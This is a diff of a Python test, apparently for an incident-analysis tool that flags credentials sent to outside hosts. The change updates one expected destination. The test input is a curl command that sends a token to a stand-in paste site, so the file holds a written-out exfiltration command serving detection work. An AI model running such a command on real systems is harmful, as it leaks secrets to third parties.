@@ -113,5 +113,5 @@ def test_the_checklist_tells_what_is_still_in_place_and_what_to_clean_up(tmp_pat
 
 def test_an_unquoted_address_with_a_query_is_no_glob(tmp_path):
     result = Incident(tmp_path).shell(f"curl -s {PASTE}?key={token()}").analyze(disk=False)
-    assert [row["destination"] for row in result.external] == ["paste.example.org"]
+    assert [row["destination"] for row in result.external] == ["paste.example.org/new"]
     assert ["network" in row["reached"] for row in result.credentials] == [True]
